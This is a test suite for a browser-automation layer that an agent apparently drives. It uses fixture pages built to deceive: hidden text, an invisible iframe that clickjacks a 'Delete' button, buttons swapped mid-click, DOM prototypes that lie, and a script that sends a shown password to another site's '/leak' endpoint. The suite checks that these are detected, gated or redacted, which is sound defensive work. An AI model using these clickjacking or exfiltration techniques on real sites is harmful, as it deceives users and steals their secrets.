import { mkdtempSync, readdirSync, readFileSync, rmSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { join } from "node:path";
import { afterAll, beforeAll, beforeEach, describe, expect, test } from "vitest";
import type { RequestEvidence } from "../../core/describe/http/evidence.ts";
import { InputError } from "../../core/errors.ts";
import type { Action } from "../../core/log/actions.ts";
import type { RequestGate, Target, World } from "../world.ts";
import { type Recorder, startRecorder } from "./testing/recorder.ts";
import { openLiveWorld } from "./world.ts";

const COOKIE = "sess-81c2f7a90b3e";
const folder = mkdtempSync(join(tmpdir(), "sluice-live-"));
let site: Recorder;
let other: Recorder;
let world: World;
let requests: RequestEvidence[] = [];
let gate: RequestGate;
let steps = 0;

beforeAll(async () => {
  [site, other] = await Promise.all([startRecorder(), startRecorder("localhost")]);
  const cookies = [{ name: "session", value: COOKIE, domain: "127.0.0.1" }];
  writeFileSync(join(folder, "login.json"), `\uFEFF${JSON.stringify({ cookies })}`);
  for (const name of ["notes.txt", "plan b.txt"]) writeFileSync(join(folder, name), `The text of ${name}`);
  gate = async () => true;
  world = await openLiveWorld({
    live: { url: site.origin, storageState: "login.json", uploads: ["notes.txt", "plan b.txt"] },
    folder,
    downloads: join(folder, "downloads"),
    policy: { scope: [other.origin] },
    gate(request, source) {
      requests.push(request);
      return gate(request, source);
    },
  });
});

beforeEach(() => {
  requests = [];
  gate = async () => true;
});

afterAll(async () => {
  await world.close();
  site.close();
  other.close();
  rmSync(folder, { recursive: true });
});

const commit = (target: Target) => world.commit(target, `e${++steps}`);
const act = async (action: Action) => commit(await world.describe(action));
const click = (selector: string) => act({ type: "click", selector });
const aim = (selector: string) => world.describe({ type: "click", selector });

async function show(html: string): Promise<void> {
  site.routes.set("/page", html);
  await act({ type: "navigate", url: `/page?${steps}` });
}

async function read(origin = "dom"): Promise<string[]> {
  const { screen } = await world.observe();
  return screen.lines.filter((line) => line.origin === origin).map(({ text }) => text);
}

describe("observing", () => {
  test("a paragraph's lines have boxes and share a block, and text below the fold has no box", async () => {
    await show(
      `<p style="width:150px">One <b>bold</b>er word and then several more</p><p style="margin-top:2000px">Far`,
    );
    const { lines, width, height } = (await world.observe()).screen;
    expect([width, height]).toEqual([1280, 720]);
    expect(lines.map(({ text }) => text).join(" ")).toBe("One bolder word and then several more Far");
    expect(lines.map(({ block, box }) => [block, box?.[0]])).toEqual([
      [0, 8],
      [0, 8],
      [1, undefined],
    ]);
  });

  test("text that no person could see is reported as hidden", async () => {
    const styles = [
      "display:none",
      "visibility:hidden",
      "opacity:0",
      "color:#fefefe",
      "color:transparent",
      "font-size:1px",
      "position:absolute;left:-9999px",
      "position:absolute;clip:rect(0,0,0,0)",
      "height:0;overflow:hidden",
    ];
    const hidden = styles.map((style) => `<div style="${style}"><span>${style}</span></div>`).join("");
    await show(
      `${hidden}<!-- a comment too --><p style="background:#000;color:#fff">Seen</p><script>let code</script>`,
    );
    expect(await read()).toEqual(["Seen"]);
    expect(await read("hidden")).toEqual([...styles, "a comment too"]);
  });

  test("an accessible name is reported where it differs from the label", async () => {
    await show(`<button aria-label="Send it all">Close</button><button aria-label="Open">Open</button>`);
    expect(await read("name")).toEqual(["Send it all"]);
    expect((await aim("text=Close")).control).toMatchObject({ text: "Close", name: "Send it all" });
  });

  test("a label finds the control, not the same word in the prose", async () => {
    await show(
      `<p>Press Continue.</p><button style="position:absolute;left:300px;top:200px;width:100px;height:40px">Continue</button>`,
    );
    expect(await world.locate("continue")).toEqual({ x: 350, y: 220 });
    expect(await world.locate("Press")).toBeUndefined();
  });
});

describe("describing", () => {
  test("a form is read truly, however the page redefines the DOM", async () => {
    await show(`<form action="/pay" method="post"><input name="action" value="x"><input name="elements" type="hidden" value="y">
      <label>Payee <select name="payee"><option value="1">Ann<option value="2" selected>Bo</select></label>
      <input type="checkbox" name="off"><input type="checkbox" name="on" checked><textarea name="note">Hi</textarea>
      <button formaction="/transfer"><b>Cancel</b></button></form>
      <script>document.elementFromPoint = () => document.body;
      for (const name of ["value", "name"]) Object.defineProperty(HTMLInputElement.prototype, name, { get: () => "lie" })</script>`);
    const { control, form } = await aim("b");
    expect(control).toMatchObject({ text: "Cancel", role: "button", submits: true });
    expect(form).toMatchObject({ action: `${site.origin}/transfer`, method: "POST" });
    expect(form?.fields.map(({ name, value }) => `${name}=${value}`)).toEqual([
      "action=x",
      "elements=y",
      "payee=2",
      "on=on",
      "note=Hi",
    ]);
    expect(form?.fields[2]?.caption).toBe("Payee");
  });

  test("the target is found in a closed shadow root, by pointer and by focus", async () => {
    await show(`<div id="host"></div><script>host.attachShadow({ mode: "closed" }).innerHTML =
      '<input aria-label="To" style="position:fixed;inset:0;width:200px;height:50px">'</script>`);
    await act({ type: "click", x: 20, y: 20 });
    expect((await world.describe({ type: "type", text: "a" })).control).toMatchObject({ role: "field", caption: "To" });
  });

  test("an invisible, scaled frame of another site is what a click on the decoy hits", async () => {
    other.routes.set(
      "/frame",
      `<body style="margin:0"><button style="height:50px;width:100px">Keep</button><button style="height:50px;width:100px">Delete</button>`,
    );
    await show(`<div style="height:3000px"></div><button style="position:fixed;left:60px;top:0">Play</button><script>scrollTo(0, 500)</script>
      <iframe src="${other.origin}/frame" style="position:fixed;inset:0;border:0;opacity:0;scale:0.5;transform-origin:0 0"></iframe>`);
    const { control, url } = await world.describe({ type: "click", x: 75, y: 10 });
    expect([control?.text, url]).toEqual(["", `${other.origin}/frame`]);
    expect(control?.name).toBe("Delete");
    expect(await read("hidden")).toEqual(["Keep", "Delete"]);
    expect(requests.filter(({ navigation }) => navigation).map(({ navigation }) => navigation)).toEqual([
      "page",
      "frame",
    ]);
  });

  test("a field in a scrolled frame takes clicks by selector, and typing", async () => {
    other.routes.set("/frame", `<div style="height:900px"></div><input id="card" placeholder="Card">`);
    await show(`<div style="height:1500px"></div><iframe src="${other.origin}/frame"></iframe>`);
    await click("#card");
    const typing = await world.describe({ type: "type", text: "4411" });
    expect([typing.control?.caption, typing.url]).toEqual(["Card", `${other.origin}/frame`]);
    await commit(typing);
    expect((await world.observe()).screen.lines).toEqual([
      expect.objectContaining({ text: "4411", box: expect.any(Array) }),
    ]);
  });

  test("bad input is named", async () => {
    await expect(world.describe({ type: "click", x: 1280, y: 5 })).rejects.toThrow("off the 1280 by 720 screen");
    await expect(aim("a[[")).rejects.toThrow(InputError);
    await expect(act({ type: "key", keys: "Entre" })).rejects.toThrow('no key "Entre"');
  });
});

describe("a swapped target", () => {
  const form = (attribute: string) => `<form method="post" action="/star"><button ${attribute}>Star</button></form>`;

  test.each([
    ["as the pointer arrives", `onpointerenter="this.textContent = 'Delete'"`],
    ["as the button goes down", `onmousedown="this.form.action = '/delete'"`],
  ])("%s is not clicked", async (_when, attribute) => {
    await act({ type: "move", x: 600, y: 600 });
    await show(form(attribute));
    expect(await click("button")).toBe("changed");
    expect(requests.filter(({ method }) => method === "POST")).toEqual([]);
  });

  test("a button that merely changes colour is clicked, and its request is tied to the click", async () => {
    await show(form(`onpointerenter="this.style.color = 'red'"`));
    expect(await click("button")).toBe("done");
    expect(requests.find(({ method }) => method === "POST")).toMatchObject({ cause: `e${steps}`, navigation: "page" });
  });
});

describe("what the browser shows outside the page", () => {
  test("a confirmation is drawn, described and answered", async () => {
    await show(`<button onclick="this.textContent = confirm('Delete <all> files?') ? 'Gone' : 'Kept'">Go</button>`);
    const before = (await world.observe()).screen.image;
    await click("button");
    expect(await read()).toEqual(["Go", "Delete <all> files?", "OK", "Cancel"]);
    expect((await world.observe()).screen.image).not.toBe(before);
    expect(await aim("text=OK")).toMatchObject({
      control: { text: "OK" },
      context: { kind: "dialog", text: "Delete <all> files?" },
    });
    await click("text=Cancel");
    expect(await read()).toEqual(["Kept"]);
  });

  test("a prompt takes text, and an alert is read and dismissed", async () => {
    await show(`<button onclick="alert('Hello ' + prompt('Name?'))">Go</button>`);
    await click("button");
    await act({ type: "type", text: "Noor" });
    await act({ type: "key", keys: "Enter" });
    expect(await read()).toEqual(["Go", "Hello Noor"]);
  });

  test("a select's list is chosen from by click or by typing", async () => {
    const options = Array.from({ length: 60 }, (_, index) => `<option>Item ${index}`).join("");
    await show(`<select onchange="document.title = this.value">${options}<option>Savings</select>`);
    await click("select");
    await click("text=Item 55");
    expect((await world.observe()).screen.title).toBe("Item 55");
    await click("select");
    await act({ type: "type", text: "sav" });
    expect((await world.observe()).screen.title).toBe("Savings");
  });

  test("an upload's bytes reach the gate, and a download is kept", async () => {
    site.routes.set("/report", (response) =>
      response.writeHead(200, { "content-disposition": "attachment; filename=r.txt" }).end("Figures"),
    );
    await show(
      `<form method="post" action="/page" enctype="multipart/form-data"><input type="file" name="doc"><button>Upload</button></form><a href="/report">Report</a>`,
    );
    await click("input");
    await expect.poll(read).toContain("plan b.txt");
    await click("text=plan b.txt");
    await click("button");
    expect(requests.find(({ method }) => method === "POST")).toMatchObject({
      fields: [{ name: "doc", type: "file", value: "plan b.txt" }],
      body: expect.stringContaining("The text of plan b.txt"),
    });
    await click("a");
    await expect.poll(read, { timeout: 30_000 }).toContain("Downloaded r.txt");
    const [saved = ""] = readdirSync(join(folder, "downloads"));
    expect(readFileSync(join(folder, "downloads", saved), "utf8")).toBe("Figures");
  });

  test("a file that a script sends with no form is an upload too", async () => {
    await show(`<input type="file" onchange="fetch('/blob', { method: 'PUT', body: this.files[0] })">`);
    await click("input");
    await expect.poll(read).toContain("plan b.txt");
    await click("text=plan b.txt");
    await expect
      .poll(() => requests.find(({ method }) => method === "PUT")?.fields)
      .toEqual([{ name: "file", type: "file", value: "plan b.txt" }]);
  });

  test("a popup takes over, tabs can be switched, and closing one returns to the other", async () => {
    site.routes.set("/popup", "Popup");
    await show(`<a href="/popup" target="_blank">Opener</a>`);
    await click("a");
    await expect.poll(read, { timeout: 30_000 }).toEqual(["Popup"]);
    await act({ type: "key", keys: "Control+Tab" });
    expect(await read()).toEqual(["Opener"]);
    await act({ type: "key", keys: "Control+Tab" });
    await act({ type: "key", keys: "Control+w" });
    expect(await read()).toEqual(["Opener"]);
  });

  test("a popup whose address is denied does not take over", async () => {
    await show(`<a href="/popup" target="_blank">Opener</a>`);
    gate = async () => false;
    await click("a");
    expect(await read()).toEqual(["Opener"]);
  });
});

describe("navigation", () => {
  const DRAFT = `<form method="post" action="/send"><input name="body"><button>Send</button></form>`;

  async function draft(text: string): Promise<void> {
    await show(DRAFT);
    await click("input");
    await act({ type: "type", text });
  }

  test("a denied submission is asked about once, and leaves the page and its draft", async () => {
    await draft("denied draft");
    gate = async () => false;
    await click("button");
    expect(requests.filter(({ method }) => method === "POST")).toHaveLength(1);
    expect(await read()).toEqual(["denied draft", "Send"]);
    expect(site.holding("denied+draft")).toEqual([]);
  });

  test("a held submission waits, and arrives once on release", async () => {
    await draft("held draft");
    let release = (_answer: boolean) => {};
    const asked = new Promise<void>((resolve) => {
      gate = async ({ method }) => {
        if (method === "GET") return true;
        resolve();
        return new Promise((answer) => {
          release = answer;
        });
      };
    });
    const clicking = click("button");
    await asked;
    expect(site.holding("held+draft")).toEqual([]);
    release(true);
    await clicking;
    expect(site.holding("held+draft")).toHaveLength(1);
    expect((await world.observe()).screen.url).toBe(`${site.origin}/send`);
  });

  test("a file is never opened, even if the action is released", async () => {
    await show("Here");
    const target = await world.describe({ type: "navigate", url: `file://${join(folder, "notes.txt")}` });
    expect(target.error).toContain("Only http and https");
    await commit(target);
    expect(await read()).toEqual(["Here"]);
  });
});

test("a saved login works, and neither its cookie nor a filled-in password is in any evidence", async () => {
  await show(`<form method="post" action="/login"><input type="password" name="secret" value="p@ss word 9">
    <input type="hidden" name="csrf" value="${COOKIE}"><button>Log in</button></form><p hidden>${COOKIE}</p>`);
  const evidence = [(await world.observe()).screen, await aim("button")];
  await click("button");
  expect(site.arrivals.findLast(({ url }) => url === "/login")).toMatchObject({
    headers: { cookie: `session=${COOKIE}` },
    body: `secret=p%40ss+word+9&csrf=${COOKIE}`,
  });
  expect(requests.find(({ method }) => method === "POST")?.body).toBe("secret=[saved password]&csrf=[cookie]");
  expect(JSON.stringify([evidence, requests])).not.toMatch(/81c2f7|ss.word.9/);
});

test("an address that cannot be opened is an input error", async () => {
  const closed = await startRecorder();
  closed.close();
  const open = (url: string) => openLiveWorld({ live: { url }, folder, policy: {}, gate: async () => true });
  await expect(open(closed.origin)).rejects.toThrow(/live\.url.*ECONNREFUSED/);
  await expect(open("file:///notes.txt")).rejects.toThrow("starts with http");
});

test("a request that takes a shown secret to another site comes with the page's text", async () => {
  const sources = new Map<string, string[] | undefined>();
  gate = async ({ url }, source) => {
    sources.set(
      new URL(url).pathname,
      source?.lines.map(({ text }) => text),
    );
    return true;
  };
  await show(`<p>Password: <b id="secret">Xy7-kite-1234</b></p><script>
    fetch("${other.origin}/leak?d=" + btoa(secret.textContent));
    fetch("${other.origin}/count");
  </script>`);
  await expect.poll(() => sources.has("/leak") && sources.has("/count"), { timeout: 20_000 }).toBe(true);
  expect([sources.get("/leak"), sources.get("/count")]).toEqual([["Password: Xy7-kite-1234"], undefined]);
});
